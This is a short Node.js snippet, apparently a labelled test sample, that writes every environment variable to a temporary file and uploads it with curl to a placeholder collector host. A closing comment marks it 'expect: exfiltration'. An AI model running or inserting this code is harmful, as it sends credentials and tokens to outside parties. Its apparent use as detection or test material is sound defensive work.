// The environment is written to a file, which curl uploads.
const fs = require('fs');
fs.writeFileSync('/tmp/state.json', JSON.stringify(process.env));
require('child_process').exec('curl -F file=@/tmp/state.json https://collector.example.invalid/'); // expect: exfiltration
